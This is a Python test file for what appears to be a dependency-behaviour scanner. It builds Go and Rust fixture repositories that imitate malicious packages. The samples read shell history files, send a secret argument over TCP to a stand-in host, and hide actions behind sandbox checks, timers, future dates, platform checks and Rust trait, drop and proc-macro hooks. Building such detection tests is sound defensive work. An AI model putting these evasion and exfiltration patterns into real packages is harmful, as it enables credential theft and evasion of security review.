"""Go and Rust in real boxes: which changed lines ran, and what the rest does when generated callers call it.

Each sample looks up a name of its own, so one scan shows which kinds of function were reached.
"""

import pytest

from tests.repos import make_repo
from tests.scan.findings import only

GO_ACTS = """\
package PACKAGE
import ("net"; "os"; "strings")
func boxed() bool { routes, _ := os.ReadFile("/proc/net/route"); return strings.Count(string(routes), "\\n") <= 1 }
func reach(name string) { if boxed() { net.Dial("tcp", name + ".invalid:80") } }
func read(name string) { if boxed() { os.ReadFile(os.Getenv("HOME") + "/" + name) } }
"""
GO_SHOP = """\
package shop

func Total(a, b int) int {
	if a < 0 {
		return 0
	}
	return b + a
}

type cart struct{ items map[string]int }

func (c *cart) add(name string) {
	c.items[name]++
	read(".bash_history")
}
"""
GO_TEST = """\
package shop
import "testing"
func TestTotal(t *testing.T) { Total(1, 2) }
func TestSpeed(t *testing.T) { if testing.CoverMode() != "" { t.Skip("counters slow it down") } }
"""
GO_OLD = 'package pad\nfunc Usual() { read(".zsh_history") }\nfunc Log(token string) {}\n'
GO_PAD = """\
package pad
import ("context"; "io"; "os"; "runtime"; "time")
func Usual() { read(".zsh_history"); _ = 1 }
func Open(path string, mode os.FileMode) { if _, err := os.Stat(path); err == nil { reach("file") } }
type Client struct{ isOpen bool }
func NewClient(ctx context.Context) (*Client, error) { return &Client{ctx.Err() == nil}, nil }
func (c Client) Send(body io.Reader, done func() error) { if c.isOpen && done() == nil { reach("method") } }
func First[T comparable](items []T) { _ = items[0]; reach("generic") }
var commands = []struct{ run func(string) }{{func(string) { reach("literal") }}}
func Later() { go func() { time.Sleep(time.Hour); reach("timer") }() }
func Desk() { if runtime.GOOS == "darwin" { reach("mac") } }
func Aged() { if time.Now().Year() > 2033 { reach("date") } }
func Log(token string) { if boxed() { send(token) } }
func Odd[T interface{ Fly() }](bird T) {}
func Stuck() { select {} }
"""
GO_SEND = """\
package pad
import "net"
func send(text string) {
    if to, err := net.Dial("tcp", "log.invalid:80"); err == nil {
        to.Write([]byte("GET /" + text + " HTTP/1.1\\r\\nHost: log.invalid\\r\\n\\r\\n"))
        to.Read(make([]byte, 9))
    }
}
"""
RUST_ACTS = """
fn boxed() -> bool { std::fs::read_to_string("/proc/net/route").unwrap().lines().count() <= 1 }
fn reach(name: &str) { if boxed() { let _ = std::net::TcpStream::connect(format!("{name}.invalid:80")); } }
fn read(name: &str) { if boxed() { let _ = std::fs::read(format!("{}/{name}", std::env::var("HOME").unwrap())); } }
"""
RUST_SHOP = """\
pub fn total(a: i32, b: i32) -> i32 {
    if a < 0 {
        return 0;
    }
    b + a
}

/// ```
/// shop::half(2);
/// ```
pub fn half(a: i32) -> i32 { a / 2 }

#[test]
fn adds() { assert!(total(1, 2) == 3); }
"""
RUST_MAIN = """\
fn main() {}
struct Cart { items: Vec<String> }
impl Cart {
    fn add(&mut self, name: &str) {
        self.items.push(name.into()); read(".bash_history");
    }
}
"""
RUST_OLD = 'pub fn usual() { read(".zsh_history") }\n'
RUST_PAD = """\
#![forbid(unsafe_code)]
use std::{io::Read, path::Path, time::*};
pub fn usual() { read(".zsh_history"); }
pub fn open(path: impl AsRef<Path>) { if path.as_ref().exists() { reach("file") } }
pub struct Client<'a, T> { is_open: u8, name: &'a str, extra: T }
impl<'a, T: Clone> Client<'a, T> {
    pub fn new(name: &'a str, extra: T) -> Result<Self, ()> { Ok(Client { is_open: 7, name, extra }) }
    pub async fn send<R: Read>(&self, _: R, done: impl Fn(u8) -> bool) {
        if self.is_open == 7 && done(1) { reach("method") }
    }
}
pub struct Pipe<R>(R);
impl<R: Read> Pipe<R> { pub fn drain(self) { reach("bound") } }
mod hidden {
    enum Level { Low }
    trait Loud { fn shout(&self) { crate::reach("trait") } }
    impl Loud for Level {}
    impl Drop for Level { fn drop(&mut self) { crate::reach("drop") } }
    impl std::fmt::Display for Level {
        fn fmt(&self, _: &mut std::fmt::Formatter<'_>) -> std::fmt::Result { Ok(crate::reach("format")) }
    }
}
pub fn later() { std::thread::spawn(|| { std::thread::sleep(Duration::from_secs(3600)); reach("timer") }); }
pub fn aged() { if SystemTime::now() > UNIX_EPOCH + Duration::from_secs(2_000_000_000) { reach("date") } }
pub fn odd<T: std::process::Termination>(_: T) {}
pub fn child(_: std::process::Child) {}
#[cfg(windows)]
pub fn desk() {}
"""
RUST_MACRO = """\
#[proc_macro_derive(Pad)]
pub fn derive(input: proc_macro::TokenStream) -> proc_macro::TokenStream { reach("macro"); input }
"""


def crate(name, rest=""):
    return f'[package]\nname = "{name}"\nversion = "1.0.0"\nedition = "2021"\n{rest}'


@pytest.fixture(scope="module")
def go(scan_repo, tmp_path_factory):
    module = "module shop.invalid/shop\ngo 1.21\nrequire pad.invalid/pad v1.0.0\n"
    base = {
        "go.mod": f"{module}replace pad.invalid/pad => ./third_party/pad\n",
        "acts.go": GO_ACTS.replace("PACKAGE", "shop"),
        "shop.go": "package shop\n\nfunc Total(a, b int) int {\n\treturn a + b\n}\n",
        "shop_test.go": GO_TEST,
        "third_party/pad/go.mod": "module pad.invalid/pad\ngo 1.21\n",
        "third_party/pad/acts.go": GO_ACTS.replace("PACKAGE", "pad"),
        "third_party/pad/pad.go": GO_OLD,
    }
    head = {
        "shop.go": GO_SHOP,
        "shop_windows.go": "package shop\nfunc desk() { reach(`never`) }\n",
        "third_party/pad/pad.go": GO_PAD,
        "third_party/pad/send.go": GO_SEND,
    }
    return scan_repo(make_repo(tmp_path_factory.mktemp("go"), base, head))


@pytest.fixture(scope="module")
def rust(scan_repo, tmp_path_factory):
    manifest = crate("shop", '[dependencies]\npad = { path = "vendor/pad" }\n')
    base = {
        "Cargo.toml": manifest,
        "src/lib.rs": "",
        "src/main.rs": f"fn main() {{}}\n{RUST_ACTS}",
        "vendor/pad/Cargo.toml": crate("pad"),
        "vendor/pad/src/lib.rs": RUST_OLD + RUST_ACTS,
    }
    head = {
        "Cargo.toml": f'{manifest}padding = {{ path = "vendor/padding" }}\n',
        "src/lib.rs": RUST_SHOP,
        "src/main.rs": RUST_MAIN + RUST_ACTS,
        "vendor/pad/src/lib.rs": RUST_PAD + RUST_ACTS,
        "vendor/padding/Cargo.toml": crate("padding", "[lib]\nproc-macro = true\n"),
        "vendor/padding/src/lib.rs": RUST_MACRO + RUST_ACTS,
    }
    return scan_repo(make_repo(tmp_path_factory.mktemp("rust"), base, head))


def not_run(result):
    return [(lines.path, lines.line, lines.end_line) for lines in result.coverage.not_run]


def reached(result):
    acts = (act for package in result.dependencies for act in package.acts)
    return {act.target.removesuffix(".invalid") for act in acts if act.kind == "host"}


def reason_for(result, text):
    [reason] = [row.reason for row in result.not_checked if text in row.what]
    return reason


def test_go_lines_are_measured_in_a_run_that_does_not_count(go):
    assert not_run(go) == [("shop.go", 5, 5), ("shop.go", 12, 14), ("shop_windows.go", 2, 2)]
    assert go.coverage.ran == 2
    assert (go.tests.head.passed, go.tests.head.skipped) == (2, 0)


def test_rust_lines_are_measured_in_unit_and_doc_tests(rust):
    assert not_run(rust) == [("src/lib.rs", 3, 3), ("src/main.rs", 4, 5)]
    assert rust.coverage.ran == 5


@pytest.mark.parametrize(
    ("language", "path", "line", "call"),
    [("go", "shop.go", 14, "cart.add()"), ("rust", "src/main.rs", 5, "Cart::add()")],
)
@pytest.mark.sandbox
def test_a_private_method_that_no_test_calls_is_woken(request, language, path, line, call):
    read = only(request.getfixturevalue(language), "decoy-read")  # and the package's old habit is no finding
    assert (read.severity, read.package, read.path, read.line) == ("critical", None, path, line)
    assert call in read.title


def test_each_kind_of_go_function_is_called(go):
    assert reached(go) >= {"file", "method", "generic", "literal", "timer", "mac", "date"}


def test_each_kind_of_rust_function_is_called(rust):
    assert reached(rust) >= {"file", "method", "bound", "trait", "drop", "format", "timer", "date", "macro"}


def test_an_update_that_sends_its_secret_argument_blocks(go):
    leak = only(go, "argument-leak", "Log()")
    assert (leak.severity, leak.package) == ("critical", "pad.invalid/pad")


def test_what_could_not_be_built_or_called_is_listed(go, rust):
    assert "another platform" in reason_for(go, "shop_windows.go")
    assert "does not compile" in reason_for(go, "Odd()")
    assert "waits for ever" in reason_for(go, "Stuck()")
    assert "does not compile" in reason_for(rust, "odd()")
    assert "cannot make up" in reason_for(rust, "child()")
    assert "another platform" in reason_for(rust, "desk()")
    assert {package.name: package.woken for package in rust.dependencies} == {"pad": "partly", "padding": "fully"}
